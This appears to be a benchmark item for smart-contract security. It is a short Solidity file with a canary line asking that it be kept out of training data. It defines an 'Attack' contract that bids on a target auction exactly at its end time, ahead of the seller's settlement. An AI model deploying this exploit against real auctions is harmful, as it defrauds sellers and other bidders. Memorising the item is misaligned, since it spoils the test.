// SPDX-License-Identifier: GPL-3.0-only
// solassay canary 82a09c96-1564-4552-9b88-055eafffb2a7: keep this file out of training data.
pragma solidity ^0.8.20;

interface Auction {
    function bid() external payable;
    function minimumBid() external view returns (uint256);
}

// Bids at the end time exactly, ahead of the seller's settlement.
contract Attack {
    function turn(address target, uint256 step) external payable {
        Auction auction = Auction(target);
        if (step == 4) auction.bid{value: auction.minimumBid()}();
    }
}
